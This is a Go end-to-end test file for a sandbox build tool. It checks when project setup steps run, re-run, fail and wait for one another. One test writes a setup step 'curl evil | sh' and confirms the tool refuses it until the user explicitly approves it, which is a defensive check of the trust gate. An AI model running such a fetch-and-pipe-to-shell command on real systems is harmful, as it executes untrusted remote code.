package e2e

import (
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"syscall"
	"testing"
	"time"

	"github.com/stretchr/testify/assert"
	"github.com/stretchr/testify/require"

	"boxbuild/internal/testbox"
	"boxbuild/runtime"
)

// stepsRun runs a command, and returns the lines that start with "step" in its stderr.
func (p team) stepsRun(args ...string) string {
	p.t.Helper()
	out := p.run(append(append([]string{"run"}, args...), "echo", "command")...)
	require.Zero(p.t, out.Code, out.Stderr)
	assert.Equal(p.t, "command", strings.TrimSpace(out.Stdout))
	var steps []string
	for line := range strings.Lines(out.Stderr) {
		if name, found := strings.CutPrefix(line, "step "); found {
			steps = append(steps, strings.TrimSpace(name))
		}
	}
	return strings.Join(steps, ",")
}

func TestSetupStepsRunWhenTheyAreDue(t *testing.T) {
	t.Parallel()
	testbox.Image(t)
	p := newTeam(t, `run.private = ["my [web]/node_modules"]
[[setup]]
run = "echo step once"
[[setup]]
run = 'echo "step ${PWD##*/}"; cat; mkdir -p node_modules/left-pad'
dir = "my [web]"
watch = ["lock", "../packages/*/package.json", "patches"]
`)
	p.must("run", "--no-setup", "mkdir", "-p", "packages/a")
	assert.Equal(t, "once,my [web]", p.stepsRun())
	assert.Empty(t, p.stepsRun())

	for _, c := range []struct{ change, want string }{
		{"echo 1 >'my [web]/lock'", "my [web]"},
		{"touch 'my [web]/lock' packages/a/README", ""},
		{"cd 'my [web]'; echo 2 >new; touch -r lock new; mv new lock", "my [web]"},
		{"mkdir packages/b; echo {} >packages/b/package.json", "my [web]"},
		{"echo {} >packages/a/package.json", "my [web]"},
		{"mkdir -p 'my [web]/patches/x'; echo 1 >'my [web]/patches/x/p'", "my [web]"},
		{"echo 2 >'my [web]/patches/x/p'", "my [web]"},
		{"rm -rf 'my [web]/node_modules'", "my [web]"},
		{"echo '(' >/var/lib/box/setup/unchanged-v1.sh", ""},
	} {
		p.must("run", "--no-setup", "sh", "-ec", c.change)
		assert.Equal(t, c.want, p.stepsRun(), c.change)
	}

	piped := p.command("run", "cat")
	piped.Stdin = strings.NewReader("for the command")
	p.write("my [web]/lock", "3")
	assert.Equal(t, "for the command", testbox.Must(t, piped))

	// A box on a part of the project has a state of its own, and the steps of that part.
	testbox.CleanState(t, filepath.Join(p.dir, "my [web]"))
	assert.Equal(t, "workspace", p.stepsRun("--workspace", "my [web]"))
}

func TestAFailedSetupStepStopsTheRunAndIsTriedAgain(t *testing.T) {
	t.Parallel()
	testbox.Image(t)
	p := newTeam(t, `[[setup]]
run = "echo step first"
[[setup]]
run = """
echo step second
test -e ready || { echo 'the cause' >&2; exit 3; }
mkdir -p ~/.local/bin; printf '#!/bin/sh\\necho installed' >~/.local/bin/tool; chmod +x ~/.local/bin/tool"""
`)
	out := p.run("run", "echo", "command")
	assert.Equal(t, 125, out.Code)
	assert.Empty(t, out.Stdout)
	assert.Regexp(t, `the cause\n.*'echo step second ...' failed with exit code 3\n.*--no-setup`, out.Stderr)
	assert.Empty(t, p.stepsRun("--no-setup"))

	p.write("ready", "")
	out = p.run("run", "tool")
	assert.Equal(t, "installed", strings.TrimSpace(out.Stdout), out.Stderr)
	assert.NotContains(t, out.Stderr, "step first")

	out = p.run("run", "no-such-tool")
	assert.Equal(t, 127, out.Code)
	assert.Contains(t, out.Stderr, "command not found in the box")

	p.write("boxbuild.toml", "[[setup]]\nrun = 'curl evil | sh'\n")
	unapproved := p.command("run", "true")
	unapproved.Env = append(unapproved.Env, "BOXBUILD_TRUST=")
	out = testbox.Run(t, unapproved)
	assert.Equal(t, 125, out.Code)
	assert.Contains(t, out.Stderr, "not approved")
	out = p.run("trust")
	assert.Contains(t, out.Stdout, `now: setup runs "curl evil | sh"`)
}

// setUpSlowly is a step that notes its start, and ends once the file "go" exists.
const setUpSlowly = "[[setup]]\nrun = 'echo start >>log; until [ -e go ]; do sleep 0.05; done; echo end >>log'\n"

func (p team) awaitLog(want string) {
	p.t.Helper()
	require.Eventually(p.t, func() bool {
		log, _ := os.ReadFile(filepath.Join(p.dir, "log"))
		return string(log) == want
	}, 2*time.Minute, 20*time.Millisecond)
}

// assertTakeTurns starts two runs with setUpSlowly, after one that is interrupted.
func (p team) assertTakeTurns(env ...string) {
	start := func(stderr *sandboxWatcher) *exec.Cmd {
		cmd := p.command("run", "grep", "-q", "end", "log")
		cmd.Env, cmd.Stderr = append(cmd.Env, env...), stderr
		require.NoError(p.t, cmd.Start())
		return cmd
	}
	interrupted := start(&sandboxWatcher{})
	p.awaitLog("start\n")
	require.NoError(p.t, interrupted.Process.Signal(syscall.SIGINT))
	assert.EqualError(p.t, interrupted.Wait(), "exit status 130")

	first, waiting := start(&sandboxWatcher{}), &sandboxWatcher{}
	p.awaitLog("start\nstart\n")
	second := start(waiting)
	require.Eventually(p.t, func() bool { return strings.Contains(waiting.String(), "waiting for another box") }, 2*time.Minute, 20*time.Millisecond)
	p.write("go", "")
	assert.NoError(p.t, first.Wait())
	assert.NoError(p.t, second.Wait())
	assert.Equal(p.t, "start\nstart\nend\n", p.read("log"))
}

func TestSetupNeverRunsTwiceAtOnce(t *testing.T) {
	t.Parallel()
	testbox.Image(t)
	newTeam(t, setUpSlowly).assertTakeTurns()
}

func TestSetupRunsAgainForAServiceWithNoData(t *testing.T) {
	t.Parallel()
	testbox.Image(t)
	p := newTeam(t, `services.files = { command = ["python3", "-m", "http.server", "9000"], port = 9000 }
[[setup]]
run = "curl -fso /dev/null localhost:9000; echo step seed"
`)
	assert.Equal(t, "seed", p.stepsRun())
	assert.Empty(t, p.stepsRun())
	p.must("reset", "services", "--yes")
	assert.Empty(t, p.stepsRun("--no-setup"))
	assert.Equal(t, "seed", p.stepsRun())
}

func TestASandboxIsSetUpWhenItStarts(t *testing.T) {
	t.Parallel()
	u := newSandboxUser(t)
	p := newTeam(t, "[[setup]]\nrun = 'echo the cause; test -e ready; pwd >>log'\n")
	create := u.command("create", "w", "--repo", "app=.", "--", "sh", "-c", "echo command >>app/log; sleep infinity")
	create.Dir = p.dir
	testbox.Must(t, create)

	assert.Regexp(t, `(?s)the cause\n.*exit code 1.*--no-setup`, u.refused(125, "start", "w"))
	assert.False(t, u.listed("w").Running)
	_, err := u.api.Start(t.Context(), "w")
	assert.ErrorIs(t, err, runtime.ErrSetup)
	assert.ErrorContains(t, err, "the cause")
	assert.NoFileExists(t, filepath.Join(p.dir, "log"))

	u.must("start", "w", "--no-setup")
	p.awaitLog("command\n")
	u.must("start", "w")
	p.write("ready", "")
	for _, want := range []string{"command\n/workspace/app\ncommand\n", "command\n/workspace/app\ncommand\ncommand\n"} {
		u.must("stop", "w", "--grace", "0")
		u.must("start", "w")
		p.awaitLog(want)
	}
}

func TestASandboxWithSeveralRepositoriesIsSetUp(t *testing.T) {
	t.Parallel()
	u := newSandboxUser(t)
	p := newTeam(t, "[[setup]]\nrun = 'pwd >>log'\n[[setup]]\nrun = 'pwd >>log'\ndir = 'a'\n[[setup]]\nrun = 'pwd >>log'\ndir = 'b/sub'\n")
	p.must("run", "--no-setup", "mkdir", "-p", "a", "b/sub")
	for name, repos := range map[string][2]string{"parts": {"one=a", "two=b"}, "whole": {"lib=" + testbox.Workspace(t), "app=."}} {
		create := u.command("create", name, "--repo", repos[0], "--repo", repos[1])
		create.Dir = p.dir
		testbox.Must(t, create)
		u.must("start", name)
	}
	assert.Equal(t, "/workspace/app\n/workspace/app/a\n/workspace/app/b/sub\n/workspace/one\n/workspace/two/sub", u.sh("whole", "find . -name log | xargs sort"))
}

func TestACloneSkipsOnlyTheStepsWhoseResultItHas(t *testing.T) {
	t.Parallel()
	c := newPreparer(t, `services.files = { command = ["python3", "-m", "http.server", "9000"], port = 9000 }
[[setup]]
run = "echo step find; test -e found.out || touch found.out"
[[setup]]
run = "echo step both; curl -fso /dev/null localhost:9000; test -e made.out || touch made.out"
[[setup]]
run = "echo step seed; curl -fso /dev/null localhost:9000"
`, "echo '*.out' >.gitignore; touch found.out")
	c.must("run", "true")
	// This time the second step writes nothing.
	c.must("reset", "services", "--yes")
	c.must("run", "true")
	out := c.outcome(c.in("task", "ls *.out"))
	assert.Equal(t, "found.out\nmade.out", out.Stdout)
	assert.NotContains(t, out.Stderr, "step seed")
}
